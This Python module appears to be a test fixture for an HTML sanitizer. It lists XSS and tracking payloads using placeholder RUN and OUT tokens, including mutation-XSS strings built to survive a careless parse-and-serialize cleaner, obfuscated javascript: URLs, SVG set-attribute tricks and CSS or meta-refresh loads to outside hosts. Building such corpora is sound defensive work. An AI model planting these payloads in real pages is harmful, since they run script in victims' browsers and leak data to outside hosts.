"""Markup that runs RUN, or loads from OUT, if it is left as it is."""

SVG = '<svg xmlns="http://www.w3.org/2000/svg" onload="RUN"><script>RUN</script><image href="OUT"/></svg>'
XHTML = '<html xmlns="http://www.w3.org/1999/xhtml"><script>RUN</script><img src="OUT"/></html>'

FILES = {
    "image/svg+xml": SVG,
    "application/xhtml+xml": XHTML,
    "text/xml": f"<feed>{XHTML}</feed>",
    "application/xml": f"{XHTML}<broken",
}

# Harmless as served, but awake once a careless cleaner has parsed and written them.
DORMANT = [
    "<form><math><mtext></form><form><mglyph><style></math><img src=x onerror=RUN></style>",
    "<math><mtext><table><mglyph><style><!--</style><img title='--><img src=OUT>'>",
    "<svg><style>&lt;/style>&lt;img src=x onerror=RUN></style></svg>",
]

MARKUP = [
    *DORMANT,
    "<script>RUN</script>",
    '<img src=x oNerror="RUN">',
    '<details open ontoggle="RUN"></details>',
    '<iframe srcdoc="<script>RUN</script><img src=OUT>"></iframe>',
    '<iframe src="data:text/html,<script>RUN</script>"></iframe>',
    '<object data="data:text/html,<img src=OUT><script>RUN</script>"></object>',
    f'<embed src="data:image/svg+xml,{SVG.replace(chr(34), "%22")}">',
    '<iframe src=" jaVa&#9;script:RUN"></iframe>',
    '<a href="&#1;Java&#10;Script:RUN">click</a>',
    "<div><template shadowrootmode=open><script>RUN</script><img src=OUT></template></div>",
    SVG,
    '<svg><a xlink:href="javascript:RUN"><text y=9>click</text></a></svg>',
    '<svg><a><set attributeName=href to="javascript:RUN"/><text y=9>click</text></a></svg>',
    "<svg><image width=9 height=9><set attributeName=href to=OUT /></image></svg>",
    "<svg><filter id=f><feImage href=OUT /></filter><rect filter=url(#f) width=9 height=9 /></svg>",
    '<svg><rect width=9 height=9 mask="url(OUT)"/></svg>',
    "<!--[if IE]><!--><script>RUN</script><!--<![endif]-->",
    '<noscript><p title="</noscript><img src=x onerror=RUN>"></noscript>',
    '<svg></p><style><a id="</style><img src=x onerror=RUN>">',
    "<link rel=prefetch href=OUT><link rel=preconnect href=OUT><link rel=preload as=image href=OUT>",
    "<a href=#x ping=OUT>click</a>",
    "<img src=OUT?id=1 width=1 height=1>",
    "<picture><source srcset='OUT 1x'><img></picture>",
    "<video src=OUT poster=OUT></video><input type=image src=OUT><table background=OUT><td>x</table>",
    "<style>@import 'OUT';@font-face{font-family:f;src:url(OUT)}*{font-family:f}</style>x",
    r"<p style='background:\75rl(OUT)'>x</p>",
    "<p style='--a:\"OUT\";background:image-set(var(--a) 1x)'>x</p>",
    "<link rel=stylesheet href='data:text/css,@import url(OUT);'>",
    "<meta http-equiv=refresh content='0;url=OUT'>",
]
